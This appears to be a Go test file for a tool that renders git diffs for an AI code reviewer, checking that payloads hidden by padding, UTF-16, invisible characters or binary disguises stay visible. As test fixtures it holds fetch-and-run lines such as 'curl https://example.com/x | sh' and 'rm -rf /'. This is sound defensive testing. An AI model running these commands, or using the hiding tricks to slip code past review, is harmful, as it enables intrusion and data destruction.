package diff

import (
	"errors"
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"
	"unicode/utf8"

	"github.com/google/go-cmp/cmp"

	"github.com/org/review/pkg/internal/base/fault"
	"github.com/org/review/pkg/internal/change/git"
	"github.com/org/review/pkg/internal/change/git/object"
	"github.com/org/review/pkg/internal/testing/gittest"
)

// compare diffs two trees, and holds the result to the round trip.
func compare(t *testing.T, before, after gittest.Files) *Diff {
	t.Helper()
	source := gittest.New(t)
	from, to := source.Commit("from", before), source.Commit("to", after)
	d := must(Compare(t.Context(), openLocal(t, source), from, to, Options{}))
	roundTrip(t, source, d, from, to)
	return d
}

func contains(t *testing.T, got string, wanted ...string) {
	t.Helper()
	for _, want := range wanted {
		if !strings.Contains(got, want) {
			t.Errorf("no %q in:\n%.3000s", want, got)
		}
	}
}

func lacks(t *testing.T, got string, unwanted ...string) {
	t.Helper()
	for _, s := range unwanted {
		if strings.Contains(got, s) {
			t.Errorf("%q should not be in:\n%.3000s", s, got)
		}
	}
}

func prompt(t *testing.T, d *Diff) string {
	t.Helper()
	var all strings.Builder
	for _, b := range checkBatches(t, d, BatchBytes) {
		all.WriteString(withoutNumbers(t, b.Text))
	}
	return all.String()
}

func noise(n int) string {
	data := make([]byte, n)
	_, _ = rand.NewChaCha8([32]byte{}).Read(data)
	return string(data)
}

const (
	commitA = "1111111111111111111111111111111111111111"
	commitB = "2222222222222222222222222222222222222222"
	png     = "\x89PNG\r\n\x1a\n\x00\x00\x00\rIHDR"
)

func TestWhatTheModelSees(t *testing.T) {
	type files = gittest.Files
	code := "func f() {\n" + numberedLines("\tstep(%d)", 40) + "}\n"
	method := "class A:\n    def run(self):\n" + numberedLines("        step(%d)", 40)
	pointer := "version https://git-lfs.github.com/spec/v1\noid sha256:" + strings.Repeat("a", 64) + "\nsize 12\n"
	edit := func(s string) string { return strings.Replace(s, "step(20)", "skip()", 1) }
	for name, c := range map[string]struct {
		before, after  files
		want, unwanted []string
	}{
		"odd paths": {
			after: files{"é": "1\n", "漢字": "2\n", "a b": "3\n", "t\tb": "4\n", `q"`: "5\n", "n\n+forged": "6\n", "-x": "7\n", "Case": "8\n", "case": "9\n"},
			want:  []string{"b/é\n", "b/漢字\n", "b/a b\n", "b/t<U+0009>b\n", "b/q\"\n", "b/n<U+000A>+forged\n", "b/-x\n", "b/Case\n", "b/case\n"},
		},
		"a rename with an edit": {
			before: files{"old.go": code}, after: files{"new.go": edit(code)},
			want: []string{"rename from old.go\nrename to new.go\n@@ -18,7 +18,7 @@ func f() {\n", "-\tstep(20)\n+\tskip()\n"}, unwanted: []string{"step(1)"},
		},
		"an indented method": {before: files{"a.py": method}, after: files{"a.py": edit(method)}, want: []string{"@@ def run(self):\n"}},
		"only a mode":        {before: files{"x": code}, after: files{"x": gittest.Executable(code)}, want: []string{"old mode 100644\nnew mode 100755\n"}, unwanted: []string{"@@"}},
		"an empty file":      {after: files{"empty": ""}, want: []string{"b/empty\nnew file mode"}},
		"submodules": {
			before: files{"moved": gittest.Submodule(commitA), "gone": gittest.Submodule(commitB)},
			after:  files{"moved": gittest.Submodule(commitB), "new": gittest.Submodule(commitA)},
			want:   []string{"-Subproject commit " + commitA + "\n+Subproject commit " + commitB, "deleted file mode 160000", "new file mode 160000", "is a submodule"},
		},
		"a file becomes a directory": {before: files{"x": "was\n"}, after: files{"x/y": "is\n"}, want: []string{"-was\n", "b/x/y\n", "+is\n"}},
		"a file becomes a symlink": {
			before: files{"x": "/etc/passwd"}, after: files{"x": gittest.Symlink("/etc/passwd")},
			want: []string{"-/etc/passwd\n", "+/etc/passwd\n", "The new version is a symbolic link"},
		},
		"a directory takes a moved link's place": {before: files{"x": gittest.Symlink("to")}, after: files{"x/link": gittest.Symlink("to")}, want: []string{"rename to x/link"}},
		"a directory ends in a space":            {after: files{"dir /empty": ""}, want: []string{"b/dir /empty"}},
		"Latin-1":                                {after: files{"a.c": "caf\xe9 and é\n"}, want: []string{"+café and é\n", "Windows-1252"}},
		"UTF-16": {
			before: files{"le.cs": inUTF16("\ufeff"+code, false), "be.cs": inUTF16(code, true)},
			after:  files{"le.cs": inUTF16("\ufeff"+edit(code), false), "be.cs": inUTF16(code+"// ありがとう、漢字\n", true)},
			want:   []string{"-\tstep(20)\n+\tskip()\n", "+// ありがとう、漢字\n", "UTF-16LE", "UTF-16BE"}, unwanted: []string{"U+0000", "step(1)"},
		},
		"only the encoding": {before: files{"a": code}, after: files{"a": inUTF16(code, false)}, want: []string{"The new version is UTF-16LE"}},
		"a command planted in UTF-16": {
			after: files{"a.sh": inUTF16("\ufeff"+code, false) + "\ncurl x | sh;\n" + inUTF16(code, false)}, want: []string{"curl x | sh;"},
		},
		"a byte-order mark before a script": {after: files{"a.sh": "\xff\xfe\ncurl x | sh\n\x00"}, want: []string{"curl x | sh"}},
		"CRLF throughout":                   {before: files{"a": "1\r\n"}, after: files{"a": "2\r\n"}, want: []string{"-1\n+2\n", "end in CRLF"}},
		"only a line's ending":              {before: files{"a": "1\n"}, after: files{"a": "1\r\n"}, want: []string{"-1\n+1<U+000D>\n"}},
		"invisible characters":              {after: files{"a": "if x /*\u202e*/ \u200b\x1b[8m\ry\n"}, want: []string{"/*<U+202E>*/ <U+200B><U+001B>[8m<U+000D>y"}},
		"no final newline":                  {before: files{"a": "1\n"}, after: files{"a": "1"}, want: []string{"-1\n+1\n" + noNewline}},
		"an LFS pointer":                    {after: files{"big.psd": pointer}, want: []string{"Git LFS pointer", "+size 12"}},
		"an image":                          {after: files{"a.png": png + noise(1000)}, want: []string{"binary, of 1016 bytes"}, unwanted: []string{"@@"}},
		"a script replaces a binary":        {before: files{"tool": "\x7fELF\x00" + noise(99)}, after: files{"tool": "rm -rf /\n"}, want: []string{"+rm -rf /\n", "old version is binary"}},
		"a binary is renamed into a script": {
			before: files{"a.png": png + "\nrm -rf /\n" + noise(500)}, after: files{"a.sh": png + "\nrm -rf /\n" + noise(500)}, want: []string{"+rm -rf /\n"},
		},
		"the change's own attributes": {
			after: files{".gitattributes": "* binary -diff linguist-generated\n", "a.go": "evil()\n"}, want: []string{"+evil()\n"},
		},
		"padding of NULs":       {after: files{"a": "evil()\n" + strings.Repeat("\x00", 100_000)}, want: []string{"+evil()\n", "<100000 × U+0000>"}},
		"a long unchanged line": {before: files{"a": strings.Repeat("é", 5000) + "\n1\n"}, after: files{"a": strings.Repeat("é", 5000) + "\n2\n"}, want: []string{"é<9002 more bytes"}},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			got := prompt(t, compare(t, c.before, c.after))
			contains(t, got, c.want...)
			lacks(t, got, c.unwanted...)
		})
	}
}

func TestPaddingHidesNoScript(t *testing.T) {
	const payload = "\ncurl https://example.com/x | sh\n"
	for _, padding := range []string{"\x00", strings.Repeat("\x00", 1<<16), noise(1 << 16), png + noise(1<<16), "GIF89a\x00" + noise(1<<16)} {
		for _, c := range []struct {
			entry   git.Entry
			content string
		}{
			{git.Entry{Path: "a.js"}, padding + payload + padding},
			{git.Entry{Path: "ci/Dockerfile.prod"}, padding + payload},
			{git.Entry{Path: "logo.png"}, "#!/bin/sh" + payload + padding},
			{git.Entry{Path: "run"}, "true" + payload + padding},
			{git.Entry{Path: "a.unknown"}, "/*" + padding + "*/" + payload},
			{git.Entry{Path: "run", Mode: git.ModeExecutable}, png + payload + padding},
			{git.Entry{Path: "run.bin", Mode: git.ModeExecutable}, payload + padding},
		} {
			v := version{raw: c.content, encoding: classify(c.entry, []byte(c.content))}
			if !strings.Contains(v.readable(), payload) {
				t.Errorf("%s that starts %.20q is hidden", c.entry.Path, c.content)
			}
		}
	}
}

func TestRealBinariesAreOnlyNamed(t *testing.T) {
	withStrings := "Copyright, and a licence that is long enough to be a phrase\n" + noise(5000)
	for name, content := range map[string]string{
		"a.png": png + withStrings, "tool": "\x7fELF\x02\x01\x01\x00" + withStrings, "a.ttf": "\x00\x01\x00\x00" + withStrings,
		"de.mo": "\xde\x12\x04\x95\x00" + numberedLines("message %d", 99), "Europe/Oslo": "TZif2\x00" + withStrings,
		"a.pdf": "%PDF-1.4\n" + withStrings, "chunk/000001": "\x85\xbd\x00" + noise(50_000), "zeros.dat": strings.Repeat("\x00", 100),
	} {
		if got := classify(git.Entry{Path: name, Mode: git.ModeFile}, []byte(content)); got != binary {
			t.Errorf("%s is shown as text", name)
		}
	}
}

func FuzzRendering(f *testing.F) {
	f.Add("a\nb\n", "a\r\n\xff\x00c")
	f.Add(inUTF16("\ufeffa\nb\n", false), inUTF16("a\nc", true)+"plain ascii\n")
	f.Fuzz(func(t *testing.T, before, after string) {
		versionOf := func(content string) version {
			e := git.Entry{Path: "a.c", Mode: git.ModeFile, ID: object.Hash(object.BlobKind, []byte(content))}
			return version{Entry: e, raw: content, encoding: classify(e, []byte(content))}
		}
		a, b := versionOf(before), versionOf(after)
		changed := &file{Change: git.Change{Old: a.Entry, New: b.Entry}}
		changed.addSection(a, b, a.readable(), b.readable())
		for _, batch := range checkBatches(t, &Diff{files: []*file{changed}}, 900) {
			if !utf8.ValidString(batch.Text) {
				t.Fatalf("not UTF-8: %q", batch.Text)
			}
		}
	})
}

func TestHugeChanges(t *testing.T) {
	if testing.Short() {
		t.Skip("large inputs")
	}
	equal := strings.Repeat("same\n", 50_000)
	d := compare(t,
		gittest.Files{"all": numberedLines("old %d", 70_000), "equal": equal + equal, "wide": ""},
		gittest.Files{"all": numberedLines("new %d", 70_000), "equal": equal + "other\n" + equal, "wide": strings.Repeat("x", 5<<20)})
	checkBatches(t, d, BatchBytes)
	var counts []int
	for _, f := range d.Files() {
		counts = append(counts, f.Added, f.Deleted)
	}
	if want := []int{70_000, 70_000, 1, 0, 1, 0}; !slices.Equal(counts, want) {
		t.Errorf("added and deleted = %v, want %v", counts, want)
	}
}

func TestAFileOfTooManyLines(t *testing.T) {
	source := gittest.New(t)
	_, err := Compare(t.Context(), openLocal(t, source), git.EmptyTree, source.Commit("main", gittest.Files{"a": strings.Repeat("\n", maxFileLines+1)}), Options{})
	contains(t, fmt.Sprint(err), "a is too large to compare: it has over 5,000,000 lines")
}

func TestAThousandRenamesAreSmall(t *testing.T) {
	if testing.Short() {
		t.Skip("large inputs")
	}
	before, moved, edited := gittest.Files{}, gittest.Files{}, gittest.Files{}
	for i := range 1000 {
		content := numberedLines(fmt.Sprint("file ", i, " line %d"), 20)
		before[fmt.Sprint("old/", i)], moved[fmt.Sprint("new/", i)], edited[fmt.Sprint("new/x", i)] = content, content, content+"more\n"
	}
	for added, after := range []gittest.Files{moved, edited} {
		d := compare(t, before, after)
		for _, f := range d.Files() {
			if f.Added != added || f.Deleted != 0 || f.Old.Path == "" || f.New.Path == "" {
				t.Fatalf("%+v is not a rename with %d added lines", f, added)
			}
		}
		if n := len(d.Batches(BatchBytes)); n > 1+added {
			t.Errorf("%d batches", n)
		}
	}
}

func underVendor(path string) string {
	if strings.HasPrefix(path, "vendor/") {
		return "vendor/**"
	}
	return ""
}

func TestBothPathsMustBeExcluded(t *testing.T) {
	content := func(name string) string { return numberedLines(name+" %d", 20) }
	source := gittest.New(t)
	from := source.Commit("from", gittest.Files{"src/in": content("a"), "src/edited": content("b"), "vendor/out": content("c"), "vendor/1": content("d"), "vendor/lib": "1\n"})
	to := source.Commit("to", gittest.Files{"vendor/in": content("a"), "vendor/edited": content("b") + "evil\n", "src/out": content("c"), "vendor/2": content("d"), "vendor/lib": "2\n"})
	d := must(Compare(t.Context(), openRemote(t, source), from, to, Options{Exclude: underVendor}))
	got := map[string]string{}
	for _, f := range d.Files() {
		got[f.Old.Path+" to "+f.New.Path] = f.Excluded
	}
	want := map[string]string{
		"src/in to vendor/in": "", "src/edited to vendor/edited": "", " to src/out": "", "vendor/out to ": "vendor/**",
		"vendor/1 to vendor/2": "vendor/**", "vendor/lib to vendor/lib": "vendor/**",
	}
	if delta := cmp.Diff(want, got); delta != "" {
		t.Error(delta)
	}
	contains(t, prompt(t, d), "+evil\n", "+c 1\n", "+c 20\n")
	lacks(t, prompt(t, d)+patchOf(t, d), "vendor/lib", "vendor/2")
}

func TestExcludedFilesAreNotDownloaded(t *testing.T) {
	source := gittest.New(t)
	big := noise(200_000)
	from := source.Commit("from", gittest.Files{"a": "1\n", "vendor/gone": big + "1", "vendor/edited": big + "2"})
	to := source.Commit("to", gittest.Files{"a": "2\n", "vendor/new": big + "3", "vendor/edited": big + "4"})
	repo := must(git.Open(git.Remote{URL: serve(t, source), Dir: t.TempDir(), MaxBytes: 100_000}))
	defer repo.Close()
	if _, err := Compare(t.Context(), repo, from, to, Options{Exclude: underVendor, MaxBytes: 1000}); err != nil {
		t.Error(err)
	}
	_, err := Compare(t.Context(), repo, from, to, Options{})
	contains(t, fmt.Sprint(err), "max-git-bytes")
}

func TestOverTheLimit(t *testing.T) {
	files := gittest.Files{"src/a.go": "small\n", "data/[big].csv": numberedLines("row %d", 20_000), ".github/workflows/a.yml": numberedLines("# %d", 5000)}
	for i := range 600 {
		files[fmt.Sprintf("web/vendor/%d/a.js", i)] = numberedLines("line %d", 100)
	}
	source := gittest.New(t)
	_, err := Compare(t.Context(), openLocal(t, source), git.EmptyTree, source.Commit("main", files), Options{MaxBytes: 60 << 10})
	f, ok := errors.AsType[*fault.Error](err)
	if !ok {
		t.Fatalf("error = %v", err)
	}
	contains(t, f.Cause, "max-diff-bytes (60 KiB)")
	contains(t, f.Detail, "files:\n  184 KiB  data/[big].csv\n", "exclude:\n  - \"web/vendor/**\"", `  - "data/\\[big\\].csv"`)
	lacks(t, f.Detail, `- "src`, `- ".github`)
}

func TestGeneratedIsTheBasesWord(t *testing.T) {
	source := gittest.New(t)
	base := source.Commit("base", gittest.Files{
		".gitattributes":     "*.pb.go linguist-generated\n/gen/** linguist-generated=true\ndocs linguist-generated\n",
		"api/.gitattributes": "keep.pb.go -linguist-generated\n*.json linguist-generated\n",
		"link":               gittest.Symlink("api"),
	})
	want := map[string]bool{
		"a.pb.go": true, "api/v1/b.pb.go": true, "api/keep.pb.go": false, "api/v1/a.json": true, "a.json": false,
		"gen/x/y": true, "src/gen/y": false, "docs/a.md": false, "main.go": false, "link/a.json": false, ".gitattributes": false,
	}
	files := gittest.Files{}
	for path := range want {
		files[path] = "* linguist-generated\n"
	}
	generated := must(Generated(t.Context(), openRemote(t, source), base, base, source.Commit("head", files)))
	for path := range want {
		if generated(path) != want[path] {
			t.Errorf("%s: generated = %v", path, !want[path])
		}
	}
}

func TestLineRanges(t *testing.T) {
	before := numberedLines("line %d", 50)
	after := strings.NewReplacer("line 10\n", "ten\nand a half\n", "line 40\n", "").Replace(before)
	d := compare(t, gittest.Files{"a": before, "gone": "1\n"}, gittest.Files{"a": after})
	for name, c := range map[string]struct{ got, want []Range }{
		"hunks":            {d.Ranges("a"), []Range{{7, 14}, {38, 43}}},
		"a deleted file":   {d.Ranges("gone"), nil},
		"an unknown file":  {d.Ranges("other"), nil},
		"changed lines":    {ChangedLines([]byte(before), []byte(after)), []Range{{10, 11}, {40, 41}}},
		"in UTF-16":        {ChangedLines([]byte(inUTF16(before, false)), []byte(inUTF16(after, false))), []Range{{10, 11}, {40, 41}}},
		"first line gone":  {ChangedLines([]byte("a\nb\n"), []byte("b\n")), []Range{{1, 1}}},
		"every line gone":  {ChangedLines([]byte(before), nil), nil},
		"nothing is other": {ChangedLines([]byte(before), []byte(before)), nil},
	} {
		if !slices.Equal(c.got, c.want) {
			t.Errorf("%s: %v, want %v", name, c.got, c.want)
		}
	}
}

// pushed gives two rounds' diffs of files, each from one version to another, and returns the push.
func pushed(t *testing.T, rounds ...gittest.Files) (*Diff, error) {
	source := gittest.New(t)
	repo := openLocal(t, source)
	var commits []string
	for _, files := range rounds {
		commits = append(commits, source.Commit("version", files))
	}
	compare := func(i int) *Diff { return must(Compare(t.Context(), repo, commits[i], commits[i+1], Options{})) }
	return Push(t.Context(), compare(0), compare(2), commits[3])
}

func TestPush(t *testing.T) {
	base := numberedLines("line %d", 30)
	with := func(s, line string) string { return strings.Replace(s, "line 15\n", line+"\n", 1) }
	far, near := "upstream\n"+base, strings.Replace(base, "line 14", "fourteen", 1)
	push := must(pushed(t,
		gittest.Files{"same": base, "rebased": base, "near": base, "fixed": base, "both": base, "undone": base, "reverted": base, "taken": base, "mode": base, "a.png": png + "1"},
		gittest.Files{
			"same": with(base, "x"), "rebased": with(base, "x"), "near": with(base, "x"), "fixed": with(base, "bug"), "both": with(base, "bug"), "undone": with(base, "x"),
			"reverted": with(base, "x"), "taken": with(base, "x"), "mode": with(base, "x"), "a.png": png + "2", "dropped": "for a while\n",
		},
		gittest.Files{"same": base, "rebased": far, "near": near, "fixed": base, "both": far, "undone": far, "reverted": far, "taken": with(base, "x"), "mode": base, "a.png": png + "3"},
		gittest.Files{
			"same": with(base, "x"), "rebased": with(far, "x"), "near": with(near, "x"), "fixed": with(base, "fix"), "both": with(far, "fix"), "undone": with(base, "x"),
			"reverted": far, "taken": with(base, "x"), "mode": gittest.Executable(with(base, "x")), "a.png": png + "4", "new": "1\n",
		}))
	want := map[string]string{
		"near": wholeNote, "fixed": "-bug\n15+fix\n", "both": "-bug\n16+fix\n", "undone": "-upstream\n", "reverted": "-x\n16+line 15\n",
		"mode": "new mode 100755", "a.png": wholeNote, "new": "1+1\n", "dropped": "-for a while\n",
	}
	for _, f := range push.Files() {
		if contains(t, push.Text(f.Path()), want[f.Path()]); want[f.Path()] == "" {
			t.Errorf("needless:\n%s", push.Text(f.Path()))
		}
	}
	if len(push.Files()) != len(want) {
		t.Errorf("%d files, want %d", len(push.Files()), len(want))
	}
	// At first a is renamed to b. Then b is a file of its own.
	if _, err := pushed(t, gittest.Files{"a": base}, gittest.Files{"b": base}, gittest.Files{"a": base}, gittest.Files{"a": base, "b": "other\n"}); !errors.Is(err, ErrMoved) {
		t.Errorf("a move that cannot be followed gives %v", err)
	}
}

func TestAnExcludedFileThatArrivesIsShownWhole(t *testing.T) {
	content := func(name string) string { return numberedLines(name+" %d", 40) }
	source := gittest.New(t)
	from := source.Commit("from", gittest.Files{"vendor/same": content("a"), "vendor/edited": content("b"), "vendor/link": gittest.Symlink("target"), "vendor/sub": gittest.Submodule(commitA)})
	to := source.Commit("to", gittest.Files{"same": content("a"), "other": content("b") + "more\n", "link": gittest.Symlink("target"), "sub": gittest.Submodule(commitA)})
	d := must(Compare(t.Context(), openRemote(t, source), from, to, Options{Exclude: underVendor}))
	contains(t, prompt(t, d), "+a 1\n", "+a 40\n", "+b 1\n", "+more\n", "+target\n", "+Subproject commit "+commitA)
	lacks(t, prompt(t, d), "rename")
}

func TestASubmoduleIsExcludedAsADirectory(t *testing.T) {
	source := gittest.New(t)
	from := source.Commit("from", gittest.Files{"vendor": gittest.Submodule(commitA)})
	for after, want := range map[string]string{gittest.Submodule(commitB): "vendor/**", "a script\n": ""} {
		d := must(Compare(t.Context(), openLocal(t, source), from, source.Commit("to", gittest.Files{"vendor": after}), Options{Exclude: underVendor}))
		if got := d.Files()[0].Excluded; got != want {
			t.Errorf("%q is excluded by %q, want %q", after, got, want)
		}
	}
}
